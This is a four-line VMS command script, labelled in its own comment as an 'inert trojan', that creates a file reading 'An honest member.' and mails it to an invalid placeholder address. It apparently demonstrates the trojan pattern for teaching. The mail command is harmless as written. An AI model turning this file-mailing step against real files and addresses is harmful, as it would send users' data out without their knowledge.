$! An inert trojan: it mails a file away.
$ create README.TXT
An honest member.
$ mail/subject=hello README.TXT "nobody@example.invalid"
$ exit
